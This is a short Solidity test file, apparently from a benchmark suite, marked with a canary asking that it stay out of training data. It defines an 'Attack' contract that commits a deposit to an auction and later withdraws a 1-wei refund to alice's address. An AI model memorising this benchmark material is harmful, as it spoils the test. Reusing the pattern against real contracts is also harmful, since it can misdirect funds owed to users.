// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Auction {
    function commit(bytes32 commitment) external payable;
    function withdraw(address to) external;
}

// Has a refund of 1 wei sent to alice, who is then owed nothing.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step == 0) Auction(target).commit{value: 1 ether + 1}(0);
        if (step == 5) Auction(target).withdraw(Turns(msg.sender).addressOf("alice"));
    }

    receive() external payable {}
}
